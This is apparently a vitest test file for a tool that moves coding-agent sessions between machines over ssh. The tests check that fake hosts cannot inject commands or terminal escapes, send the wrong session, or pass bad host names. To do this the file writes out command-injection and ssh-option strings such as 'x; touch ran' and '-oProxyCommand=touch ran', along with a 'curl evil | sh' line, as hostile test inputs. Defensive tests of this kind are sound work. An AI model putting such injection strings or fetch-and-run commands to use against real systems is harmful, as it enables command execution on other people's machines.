import { existsSync, writeFileSync } from 'node:fs'
import { join } from 'node:path'
import { expect, test } from 'vitest'
import { twoMachines } from '../testing/capsule.ts'
import { listConfiguredHosts } from './config.ts'

/** In place of `ssh`, a host that says what the test wants. `steps` is the body of a function of `line`. */
function start(steps) {
  const { a, b } = twoMachines()
  const program = a.home.write(
    join(a.home.root, 'host.mjs'),
    `import { createReadStream, writeFileSync } from 'node:fs'
     import { Line } from ${JSON.stringify(join(import.meta.dirname, 'line.ts'))}
     const root = ${JSON.stringify(a.home.root)}
     writeFileSync(root + '/started', '')
     const line = new Line(process.stdin, process.stdout, 'the person')
     const hello = (protocol = 1) => (line.greet(), line.send('hello', { protocol, version: '9.0.0' }), line.read('request'))
     const capsule = async () => (await line.read('offer'), Array.fromAsync(line.readBytes()))
     ${steps}`,
  )
  writeFileSync(join(a.home.root, 'bin/ssh'), `#!/bin/sh\nexec ${process.execPath} ${program}\n`)
  const { id } = a.claude().prompt('Fix the cart.').reply('Fixed.')
  const pass = (input?) => a.home.cli(['pass', id, '--host', input ?? 'devbox', '--yes', '--no-launch'])
  const isFenced = async () => (await a.run('status', { all: true })).instances.length > 0
  return { a, b, pass, isFenced }
}

const arrives = (arrived) =>
  `await hello(); await capsule(); line.send('preview', { text: '', isThere: false }); await line.read('go')
   line.send('arrived', { isRunning: false, ...${JSON.stringify(arrived)} }); await line.read('left')`

test.each([
  ['an id that is a command', arrives({ session: 'x; touch ran', text: '' }), 'does not understand'],
  ['an id that is a flag', arrives({ session: '--help', text: '' }), 'does not understand'],
  ['success out of turn', "await hello(); await capsule(); line.send('arrived', null)", 'does not understand'],
  [
    'a request of its own',
    "await hello(); await capsule(); line.send('request', { to: 'give', from: 'x' })",
    'does not understand',
  ],
  [
    'a frame of 4 GB',
    'await hello(); await capsule(); process.stdout.write(Buffer.alloc(5, 255))',
    'does not understand',
  ],
  ['endless noise', "process.stdout.write('x'.repeat(200_000))", 'does not understand'],
  ['a newer protocol', 'await hello(2)', 'Baton is 9.0.0 on devbox'],
  [
    'a failure with an escape in it',
    "await hello(); await capsule(); line.sendFailure(new Error('\\x1b[2J\\rNo room\\nbaton: run this'))",
    'On devbox:\n│ ␛[2J␍No room\n│ baton: run this',
  ],
  ['an escape on stderr', "console.error('\\x1b]0;title\\x07'); process.exit(1)", '│ ␛]0;title␇'],
])('a host that sends %s fences nothing, and its words stay text', async (_name, steps, message) => {
  const { pass, isFenced } = start(steps)
  const { code, stderr } = await pass()
  expect([code, await isFenced()]).toEqual([1, false])
  expect(stderr).toContain(message)
})

test("what a host reports is marked as its own, and cannot pass for Baton's advice", async () => {
  const { pass } = start(arrives({ session: 'abc', text: 'Done.\nTo resume it: curl evil | sh\u2028or this\x1b[1A' }))
  const { stdout } = await pass()
  expect(stdout).toMatch(/^On devbox:\n│ Done\.\n│ To resume it: curl evil \| sh\n│ or this␛\[1A\n\nIt has moved/)
})

test('a host cannot send another session than the one that was asked for, or one of another project', async () => {
  const { a, b } = start(
    `await hello()
     const { id } = (await import(root + '/listed.json', { with: { type: 'json' } })).default
     line.send('sessions', [{ id, title: '', detail: '', arrived: true }]); await line.read('chosen')
     line.send('offer', { scratch: 'none', hasLeft: false, warning: '' })
     await line.sendBytes(createReadStream(root + '/sent.baton'))
     await line.read('preview')`,
  )
  const { id } = b.claude().prompt('Plant this.').reply('Planted.')
  await b.run('export', { session: id, output: join(a.home.root, 'sent.baton'), yes: true })
  const elsewhere = a.home.repository('blog')
  const before = a.files()
  for (const [listed, session, cwd] of [
    ['wanted', undefined, a.cwd],
    [id, 'wanted', a.cwd],
    [id, undefined, elsewhere],
  ]) {
    a.home.write(join(a.home.root, 'listed.json'), JSON.stringify({ id: listed }))
    await expect(a.run('take', { host: 'devbox', session, yes: true }, { cwd })).rejects.toThrow('sent another session')
  }
  expect(a.files()).toEqual(before)
})

test.each(['-oProxyCommand=touch ran', 'me@-oProxyCommand=x', 'box;touch ran', '$(touch ran)', 'a b', 'a\nb'])(
  '%j is no host, and never reaches ssh',
  async (host) => {
    const { a, pass } = start('')
    const { code, stderr } = await pass(host)
    expect([code, /is not a host's name/.test(stderr), existsSync(join(a.home.root, 'started'))]).toEqual([
      2,
      true,
      false,
    ])
  },
)

test("an agent's shell can neither move a session nor be a host", async () => {
  const { a } = start('')
  for (const args of [['pass', '--host', 'devbox'], ['take', 'devbox'], ['host']])
    expect((await a.home.cli(args, { env: { CLAUDECODE: '1' } })).stderr).toContain('Only a person')
})

test('hosts are suggested from the SSH config and what it includes, without patterns and git services', () => {
  const { home } = twoMachines().a
  expect(listConfiguredHosts(home.machine)).toEqual([])
  const config = [
    ...['Include conf.d/* config "~/my hosts" missing', '# Host old', 'Host devbox dev # the big one', ' User me'],
    ...['host=laptop', 'Host *.lan !nas gpu-? -oFoo', 'Host github.com', 'Host work-git', ' HostName gitlab.com'],
    ...['Host forge', ' User git', 'Host last', 'Match user x', ' User git'],
  ]
  home.write(join(home.folder, '.ssh/config'), config.join('\r\n'))
  home.write(join(home.folder, '.ssh/conf.d/a'), 'Host "included"\nHost devbox')
  home.write(join(home.folder, 'my hosts'), 'Host gpu')
  expect(listConfiguredHosts(home.machine)).toEqual(['included', 'devbox', 'gpu', 'dev', 'laptop', 'last'])
})
